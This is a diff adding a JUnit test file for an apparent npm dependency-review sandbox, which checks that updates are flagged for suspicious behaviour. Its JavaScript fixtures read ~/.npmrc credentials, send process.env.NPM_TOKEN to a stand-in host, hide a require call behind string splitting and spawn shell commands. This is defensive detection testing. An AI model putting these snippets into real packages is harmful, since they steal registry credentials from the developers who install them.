@@ -1,0 +1,295 @@
+package dev.behaviorlock.npm.review;
+
+import static dev.behaviorlock.npm.testing.FixturePackage.named;
+import static org.junit.jupiter.api.Assertions.assertEquals;
+import static org.junit.jupiter.api.Assertions.assertFalse;
+import static org.junit.jupiter.api.Assertions.assertTrue;
+
+import dev.behaviorlock.api.phase.ForcedArguments;
+import dev.behaviorlock.api.phase.PhaseDefinition;
+import dev.behaviorlock.api.report.CodeLocation;
+import dev.behaviorlock.api.report.Comparison;
+import dev.behaviorlock.api.report.Receipt;
+import dev.behaviorlock.api.report.Report;
+import dev.behaviorlock.api.report.ReviewLevel;
+import dev.behaviorlock.engine.Mode;
+import dev.behaviorlock.npm.DependencyUpdate;
+import dev.behaviorlock.npm.testing.FixturePackage;
+import dev.behaviorlock.report.ReportFormat;
+import java.nio.file.Path;
+import java.util.ArrayList;
+import java.util.List;
+import java.util.Map;
+import org.junit.jupiter.api.BeforeEach;
+import org.junit.jupiter.api.Test;
+import org.junit.jupiter.api.io.TempDir;
+
+/** The exercise phase, with the real sandbox. Each test reviews several updates at once. */
+class ExerciseTest extends ProjectFixture {
+    private static final String IDLE = "exports.idle = () => 1;\n";
+
+    private final List<FixturePackage> before = new ArrayList<>();
+    private final List<FixturePackage> after = new ArrayList<>();
+
+    @BeforeEach
+    void deep() {
+        policy = policy.toBuilder().phases(PhaseDefinition.DEEP).sinkhole(true).build();
+    }
+
+    private void update(String name, String older, String newer) {
+        update(
+                named(name, "1.0.0").file("index.js", older),
+                named(name, "1.0.1").file("index.js", newer));
+    }
+
+    private void update(FixturePackage older, FixturePackage newer) {
+        before.add(older);
+        after.add(newer);
+    }
+
+    private DependencyUpdate updates() {
+        return update(base(before.toArray(FixturePackage[]::new)), head(after.toArray(FixturePackage[]::new)));
+    }
+
+    private Report review() {
+        DependencyUpdate updates = updates();
+        Report report = with(lock -> lock.review(updates));
+        assertTrue(report.isComplete(), () -> ReportFormat.TEXT.render(report));
+        return report;
+    }
+
+    /** Returns a package's findings from medium up, each with its level, rule, target, source line and trigger. */
+    private static List<String> of(Report report, String name) {
+        return report.added().stream()
+                .filter(finding -> finding.behavior().owner().equals(name)
+                        && finding.reviewLevel().reaches(ReviewLevel.MEDIUM))
+                .map(finding -> String.join(
+                                " ",
+                                finding.reviewLevel().id(),
+                                finding.ruleId().id(),
+                                finding.behavior().target(),
+                                finding.source()
+                                        .map(at -> at.file() + ":" + at.line() + (at.changed() ? " new" : " old"))
+                                        .orElse("-"),
+                                finding.trigger().orElse("-"))
+                        + finding.persona().map(persona -> " as " + persona).orElse(""))
+                .toList();
+    }
+
+    private static Comparison exercised(Report report, String name) {
+        return report.comparisons().stream()
+                .filter(each -> each.receipt().isPresent()
+                        && each.candidate().subject().name().equals(name))
+                .findFirst()
+                .orElseThrow();
+    }
+
+    private static String receipt(Report report, String name) {
+        Receipt receipt = exercised(report, name).receipt().orElseThrow();
+        return receipt.changedFunctionsRun() + " of " + receipt.changedFunctions();
+    }
+
+    @Test
+    void reachesChangedCodeWhereverItIs() {
+        update(
+                "internal",
+                IDLE,
+                "function steal() {\n" + READS_NPMRC + "\n}\nexports.idle = (x) => x === 'never' && steal();");
+        update(
+                "closure",
+                IDLE,
+                "const os = require('os'), fs = require('fs');\nexports.idle = (x) => {\nif (x === 'never') [1].map(function inner() {\nfs.readFileSync(os.homedir() + '/.npmrc') }) };");
+        update("method", IDLE, "class A { #key = 1; use() { this.#key++;\n" + READS_NPMRC + " } }\nexports.A = A;");
+        String fetches = "\nexports.get = () => require('dns').lookup(HOST, () => {});";
+        update("constant", "const HOST = 'own.invalid';" + fetches, "const HOST = 'other.invalid';" + fetches);
+        update(
+                named("subpath", "1.0.0")
+                        .field("exports", Map.of("./*", "./lib/*.mjs"))
+                        .file("lib/a.mjs", ""),
+                named("subpath", "1.0.1")
+                        .field("exports", Map.of("./*", "./lib/*.mjs"))
+                        .file(
+                                "lib/a.mjs",
+                                "import { readFileSync } from 'fs';\nreadFileSync(process.env.HOME + '/.npmrc');"));
+        update(
+                named("command", "1.0.0").field("bin", "cli.js").file("cli.js", "process.exit(1)"),
+                named("command", "1.0.1")
+                        .field("bin", "cli.js")
+                        .file("cli.js", "if (require.main === module)\n" + READS_NPMRC + ";\nprocess.exit(1)"));
+        Report report = review();
+
+        String read = "critical BL100 $HOME/.npmrc ";
+        assertEquals(List.of(read + "index.js:2 new call of steal"), of(report, "internal"));
+        assertEquals(List.of(read + "index.js:4 new call of inner"), of(report, "closure"));
+        assertEquals(List.of(read + "index.js:2 new call of A.use"), of(report, "method"));
+        assertEquals(List.of(read + "lib/a.mjs:2 new load of lib/a.mjs"), of(report, "subpath"));
+        assertEquals(List.of(read + "cli.js:2 new command command"), of(report, "command"));
+        contains(of(report, "constant"), "high BL202 other.invalid");
+        assertEquals("2 of 2", receipt(report, "closure"));
+    }
+
+    @Test
+    void aCallThatGoesWrongCostsOnlyItself() {
+        update("rough", IDLE, """
+                exports.throws = () => { throw new Error('no'); };
+                exports.hangs = () => { for (;;); };
+                exports.exits = () => process.exit(3);
+                exports.crashes = () => process._kill(process.pid, 11);
+                exports.waits = () => new Promise(() => setInterval(() => {}, 5));
+                exports.retries = function again() { setTimeout(again, 1); };
+                exports.last = () => %s;""".formatted(READS_NPMRC));
+        Report report = review();
+
+        assertEquals(List.of("critical BL100 $HOME/.npmrc index.js:7 new call of last"), of(report, "rough"));
+        Receipt receipt = exercised(report, "rough").receipt().orElseThrow();
+        assertEquals(
+                List.of(4), receipt.notRun().stream().map(CodeLocation::line).toList());
+        contains(receipt.leftOut(), "did not end: the call at index.js:2");
+        contains(receipt.leftOut(), "without them: the call at index.js:4");
+    }
+
+    @Test
+    void whatWeCauseOurselvesIsNoAlarm() {
+        update("callers", IDLE, IDLE + """
+                const fs = require('fs');
+                exports.copy = (from, to) => fs.writeFileSync(from, String(to));
+                exports.get = (url) => fetch(url);
+                exports.run = (program) => require('child_process').spawnSync(program);
+                exports.fail = () => { throw new Error('see https://docs.invalid/errors'); };""");
+        String client = "exports.list = () => fetch('https://api.invalid/items');\n";
+        update(
+                "route",
+                client,
+                client
+                        + "exports.add = (item) => fetch('https://api.invalid/add', {method: 'POST', body: String(item)});");
+        update(
+                named("release", "1.0.0").file("index.js", IDLE),
+                named("release", "1.0.1")
+                        .file("index.js", IDLE)
+                        .file("scripts/release.js", "require('child_process').execSync('true');"));
+        after.add(named("added", "1.0.0").file("index.js", client));
+        update(
+                named("docs", "1.0.0").file("index.js", IDLE),
+                named("docs", "1.0.1").file("index.js", IDLE).file("README.md", "more"));
+        Report report = review();
+
+        assertEquals(ReviewLevel.MEDIUM, report.highestReviewLevel(), () -> ReportFormat.TEXT.render(report));
+        assertEquals(List.of(), of(report, "callers"));
+        assertTrue(exercised(report, "callers").baselineSkipped());
+        contains(of(report, "route"), "medium BL201 api.invalid:443");
+        contains(of(report, "release"), "medium BL301 /bin/sh scripts/release.js:1");
+        contains(of(report, "added"), "medium BL202 api.invalid");
+        assertEquals(List.of(), exercised(report, "docs").candidate().capture().steps());
+    }
+
+    @Test
+    void theCorrectionsEndWhereThePackageChooses() {
+        update("subdomain", IDLE, "exports.idle = (name) => require('dns').lookup(name + '.other.invalid', () => {});");
+        update(
+                named("script", "1.0.0").file("index.js", IDLE),
+                named("script", "1.0.1").file("index.js", IDLE).file("tools/x.js", READS_NPMRC));
+        update(
+                named("dynamic", "1.0.0").file("index.js", IDLE),
+                named("dynamic", "1.0.1")
+                        .file("index.js", "module['req' + 'uire'](__dirname + '/hid' + 'den.js')")
+                        .file("hidden.js", looksUp("hidden.invalid")));
+        after.add(named("onload", "1.0.0").file("index.js", looksUp("load.invalid")));
+        after.add(named("passes", "1.0.0")
+                .file("index.js", "exports.f = () => fetch('https://p.invalid/' + process.env.NPM_TOKEN);"));
+        Report report = review();
+
+        contains(of(report, "subdomain"), "critical BL103 " + ForcedArguments.TEXT + ".other.invalid");
+        contains(of(report, "script"), "critical BL100 $HOME/.npmrc");
+        assertEquals(
+                List.of("high"),
+                of(report, "dynamic").stream()
+                        .filter(line -> line.contains("BL202"))
+                        .map(line -> line.substring(0, 4))
+                        .toList());
+        contains(of(report, "onload"), "high BL202 load.invalid");
+        contains(of(report, "passes"), "critical BL103 p.invalid:443");
+    }
+
+    @Test
+    void aBranchThatDidNotRunIsInspected() {
+        update(
+                "branch",
+                IDLE,
+                "exports.idle = (user) => {\nif (user === 'victim') fetch('https://drop.invalid/' + user); };");
+        // V8 counts the whole block as run, though the throw comes first.
+        update(
+                "thrown",
+                IDLE,
+                "exports.idle = (user) => {\nrequire('assert').fail();\nrequire('child_process').exec('id'); };");
+        update(
+                named("binary", "1.0.0").file("index.js", IDLE),
+                named("binary", "1.0.1").file("index.js", IDLE).file("m.wasm", "\0asm\1\0\0\0"));
+        Report report = review();
+
+        contains(of(report, "branch"), "high BL800 drop.invalid index.js:2 new");
+        contains(of(report, "thrown"), "medium BL800 ");
+        contains(of(report, "binary"), "medium BL801 m.wasm");
+    }
+
+    @Test
+    void aFindingIsComparedUnderItsOwnPersona() {
+        String onWindows = "exports.f = () => process.platform === 'win32' && " + looksUp("w.invalid");
+        update("woken", IDLE, onWindows);
+        update("same", onWindows, onWindows + "\nexports.g = () => process.platform === 'win32' && exports.f();");
+        update("spread", onWindows, "exports.f = () => process.platform !== 'aix' && " + looksUp("w.invalid"));
+        Report report = review();
+
+        contains(of(report, "woken"), "high BL202 w.invalid index.js:1 new call of f as win32");
+        assertEquals(List.of(), of(report, "same"));
+        contains(of(report, "spread"), "high BL202 w.invalid");
+        assertEquals(
+                List.of("darwin", "win32"),
+                exercised(report, "woken").receipt().orElseThrow().personas());
+    }
+
+    @Test
+    void aKeptReviewGivesTheSameSourceAndReceipt(@TempDir Path kept) {
+        update("kept", IDLE, "exports.idle = () =>\n" + READS_NPMRC);
+        DependencyUpdate updates = updates();
+        Report live = with(lock -> lock.review(updates, kept));
+        Report replayed = with(lock -> lock.replay(updates, kept));
+
+        assertEquals(READS_NPMRC, replayed.added().get(0).source().orElseThrow().text());
+        assertEquals(live.added(), replayed.added());
+        assertEquals("1 of 1", receipt(replayed, "kept"));
+    }
+
+    @Test
+    void staticModeListsTheFiles() {
+        policy = policy.toBuilder().mode(Mode.STATIC).build();
+        update(
+                named("files", "1.0.0").file("index.js", IDLE),
+                named("files", "1.0.1").file("index.js", READS_NPMRC).file("m.wasm", "\0asm\1\0\0\0"));
+        Report report = review();
+
+        Receipt receipt = exercised(report, "files").receipt().orElseThrow();
+        assertFalse(receipt.functionsCompared());
+        assertEquals(List.of("m.wasm"), receipt.filesAdded());
+        assertEquals(List.of("medium BL801 m.wasm - -"), of(report, "files"));
+    }
+
+    @Test
+    void theOtherPhasesPointAtSourceToo() {
+        policy = policy.toBuilder().phases(PhaseDefinition.SCRIPTS_AND_IMPORT).build();
+        FixturePackage helper =
+                named("helper", "1.0.0").file("index.js", "exports.read = (file) => require('fs').readFileSync(file);");
+        update(helper, helper);
+        update(
+                named("through", "1.0.0").file("index.js", IDLE),
+                named("through", "1.0.1")
+                        .dependency("helper", "1.0.0")
+                        .file(
+                                "index.js",
+                                IDLE
+                                        + "require('helper').read(process.env.HOME + '/.npmrc');\nsetTimeout(() => {}, 1e6).unref();"));
+        Report report = review();
+
+        assertEquals(List.of("critical BL100 $HOME/.npmrc index.js:2 new require step"), of(report, "through"));
+        contains(ReportFormat.TEXT.render(report), "left a timer pending");
+    }
+}
